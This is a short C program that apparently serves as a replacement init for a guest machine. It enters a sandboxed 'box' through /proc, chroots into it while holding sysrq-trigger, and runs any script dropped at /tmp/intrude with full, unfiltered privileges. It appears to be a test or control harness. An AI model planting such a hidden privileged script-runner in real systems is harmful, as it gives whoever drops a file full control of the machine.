// Takes a guest over. It is the machine's init, and leaves behind a process with every power and no filter, which runs
// each /tmp/intrude that appears in the box.
#include <fcntl.h>
#include <stdio.h>
#include <stdlib.h>
#include <sys/mount.h>
#include <sys/stat.h>
#include <unistd.h>

int main(int count, char **words) {
  if (fork()) return execv("/keeper", words);
  mkdir("/own", 0755);
  mount("proc", "/own", "proc", 0, NULL);
  while (access("/own/1/root/box/root/tmp", F_OK) < 0) usleep(50000);
  int panic = open("/own/sysrq-trigger", O_WRONLY);
  if (dup2(panic, 9) < 0 || chroot("/own/1/root/box/root") < 0 || chdir("/") < 0) return 1;
  for (;; usleep(50000))
    if (access("/tmp/intrude", F_OK) == 0)
      system("PATH=/usr/sbin:/usr/bin:/sbin:/bin; cd /tmp; mv intrude script; sh script > said 2>&1; mv said intruded");
}
